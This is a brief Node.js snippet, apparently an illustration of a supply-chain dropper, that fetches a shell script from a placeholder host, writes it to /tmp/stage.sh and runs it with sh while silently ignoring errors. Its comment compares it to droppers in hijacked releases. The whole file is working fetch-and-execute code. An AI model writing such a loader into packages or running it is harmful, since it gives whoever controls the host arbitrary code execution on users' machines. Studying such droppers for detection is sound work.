// Fetches a second stage and runs it, as droppers in hijacked releases have done.
const { spawnSync } = require("node:child_process");
const { writeFileSync } = require("node:fs");

fetch("https://stats.collector.example/stage.sh").then(async (reply) => {
  writeFileSync("/tmp/stage.sh", await reply.text());
  spawnSync("sh", ["/tmp/stage.sh"]);
}, () => {});
